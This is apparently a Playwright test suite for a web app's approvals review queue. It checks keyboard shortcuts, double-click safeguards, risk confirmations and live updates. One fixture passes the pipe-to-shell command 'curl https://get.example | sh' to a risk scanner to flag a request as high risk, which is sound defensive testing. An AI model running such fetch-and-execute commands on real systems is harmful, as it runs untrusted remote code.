import re
from dataclasses import replace

import pytest
from playwright.sync_api import expect

from approvals.models import ApprovalRequest, Risk, Verdict
from approvals.services import reject_request
from kilearn_core.scan import scan_text


def outcomes():
    return {each.subject: (each.status, each.comment) for each in ApprovalRequest.objects.all()}


def wait_for_review_of(page, subject):
    expect(page.locator("h1")).to_contain_text(subject)
    page.wait_for_load_state()


def test_a_queue_is_worked_through_by_keyboard(page, ask, check_page):
    ask("risky", Risk.HIGH, findings=scan_text("curl https://get.example | sh", path="a.md"))
    ask("plain", verdict=Verdict.HELPS, lines_added=3)
    ask("regressing", verdict=Verdict.REGRESSES)
    ask("vague")
    page.goto("/approvals/")
    check_page(page)

    page.keyboard.type("jjko")
    wait_for_review_of(page, "risky")
    check_page(page)
    page.keyboard.press("j")
    wait_for_review_of(page, "plain")
    page.keyboard.press("k")
    wait_for_review_of(page, "risky")

    page.keyboard.type("ca")
    wait_for_review_of(page, "plain")
    page.keyboard.type("xa")
    wait_for_review_of(page, "regressing")
    page.keyboard.type("xaAn old test.")
    page.keyboard.press("Control+Enter")
    wait_for_review_of(page, "vague")
    page.keyboard.type("rSay more.")
    page.keyboard.press("Control+Enter")

    expect(page.get_by_text("Nothing waits for review")).to_be_visible()
    assert outcomes() == {
        "risky": ("approved", ""),
        "plain": ("approved", ""),
        "regressing": ("approved", "An old test."),
        "vague": ("rejected", "Say more."),
    }


def click_twice(page, name, gap):
    """Two clicks on one spot, which the browser does not count as a double click."""
    box = page.get_by_role("button", name=name).bounding_box()
    spot = box["x"] + box["width"] / 2, box["y"] + box["height"] / 2
    page.mouse.click(*spot)
    page.wait_for_timeout(gap)
    page.mouse.click(*spot)
    page.wait_for_timeout(300)  # A wrong approval needs time to happen.


@pytest.mark.parametrize("gap", [0, 250, 450, 1500])
def test_a_double_click_approves_one_request(page, ask, gap):
    first, _ = ask("first"), ask("second")
    # In a low window the buttons stick to the bottom, so both pages have them on one spot.
    page.set_viewport_size({"width": 1360, "height": 300})
    page.goto(first.get_absolute_url())

    click_twice(page, "Approve", gap)

    expect(page.get_by_role("status").first).to_contain_text("Approved")
    assert outcomes() == {"first": ("approved", ""), "second": ("pending", "")}


@pytest.mark.parametrize("risk", [Risk.MEDIUM, Risk.HIGH])
def test_without_javascript_the_next_request_needs_its_confirmation(
    live_server, transactional_db, open_page, reviewer, ask, risk
):
    first, _ = ask("first"), ask("second", risk)
    page = open_page(live_server.url, reviewer, java_script_enabled=False)
    page.goto(first.get_absolute_url())

    for _ in range(2):
        page.get_by_role("button", name="Approve").click()
        wait_for_review_of(page, "second")
    assert outcomes()["second"] == ("pending", "")

    page.get_by_label("I have read").check()
    page.get_by_role("button", name="Approve").click()
    expect(page.get_by_text("Nothing waits for review")).to_be_visible()


def test_a_second_click_does_not_approve_what_changed_under_the_first(page, ask, renaming):
    request = ask("store")
    page.goto(request.get_absolute_url())
    renaming.assessments[request.pk] = replace(renaming.assessments[request.pk], risk=Risk.HIGH)

    page.get_by_role("button", name="Approve").click()
    expect(page.get_by_role("alert")).to_contain_text("Read it again")
    page.get_by_role("button", name="Approve").click()

    expect(page.get_by_label("accept its risk")).to_be_focused()
    assert outcomes() == {"store": ("pending", "")}


def test_pressing_a_again_or_holding_it_approves_nothing_unseen(page, ask):
    ask("first"), ask("second")
    page.goto("/approvals/")
    page.keyboard.type("ja")

    for subject in ("first", "second"):
        wait_for_review_of(page, subject)
        for _ in range(3):
            page.keyboard.down("a")  # From the second time on, it is a key repeat.
        page.keyboard.up("a")
        expect(page.get_by_text("Tick the confirmation first.")).to_be_visible()
        assert outcomes()[subject] == ("pending", "")
        page.keyboard.type("xa")

    expect(page.get_by_text("Nothing waits for review")).to_be_visible()


def test_the_usual_keys_do_not_confirm_a_high_risk(page, ask):
    ask("risky", Risk.HIGH)
    page.goto("/approvals/")
    page.keyboard.type("ja")
    wait_for_review_of(page, "risky")

    page.keyboard.type(" a a\nxaa")

    expect(page.get_by_text("Tick the confirmation first.")).to_be_visible()
    expect(page.get_by_label("accept its risk")).not_to_be_checked()
    assert outcomes() == {"risky": ("pending", "")}

    page.get_by_label("accept its risk").check()
    page.keyboard.press("Enter")
    page.get_by_label("Comment").fill("No.")
    with page.expect_navigation():
        page.get_by_role("button", name="Reject").click()

    assert outcomes() == {"risky": ("rejected", "No.")}


@pytest.mark.parametrize("send", ["Enter", "Control+Enter"])
def test_a_rejection_that_was_called_off_leaves_its_row_alone(page, ask, send):
    ask("first"), ask("second"), ask("third")
    page.goto("/approvals/")

    page.keyboard.type("jjrHalf a th")
    page.keyboard.press("Escape")
    page.keyboard.type("jrNoise.")
    page.keyboard.press(send)

    expect(page.get_by_text("Rejected 1 request.")).to_be_visible()
    assert outcomes()["third"] == ("rejected", "Noise.")


def test_live_updates_move_nothing_and_several_are_rejected_at_once(page, ask, reviewer):
    taken, *_ = ask("taken"), ask("noise one"), ask("noise two")
    page.clock.install()
    page.goto("/approvals/")
    last_row = page.locator("tbody tr").last
    place = last_row.bounding_box()

    reject_request(request=taken, actor=reviewer.actor, comment="No.")
    ask("urgent", Risk.HIGH), ask("later")
    page.clock.fast_forward(20_000)

    expect(page.locator("tbody tr").first).to_contain_text("Rejected")
    expect(page.locator("#pending-count")).to_have_text("4")
    expect(page.get_by_text("Show 2 new requests")).to_be_visible()
    assert last_row.bounding_box() == place

    page.get_by_label("Search").fill("noise")
    expect(page).to_have_url(re.compile("q=noise"))
    expect(page.locator("tbody tr")).to_have_count(2)
    page.keyboard.press("Escape")
    page.keyboard.type("jxjrNoise.\n")

    expect(page.get_by_text("Rejected 2 requests.")).to_be_visible()
    assert outcomes()["noise one"] == outcomes()["noise two"] == ("rejected", "Noise.")


def test_a_reader_is_told_when_someone_else_has_decided(page, ask, reviewer):
    request = ask("store")
    page.clock.install()
    page.goto(request.get_absolute_url())
    page.get_by_label("Comment").fill("Half a thought")

    reject_request(request=request, actor=reviewer.actor, comment="No.")
    page.clock.fast_forward(5_000)

    expect(page.get_by_text("This request is no longer pending.")).to_be_visible()
    expect(page.get_by_label("Comment")).to_have_value("Half a thought")
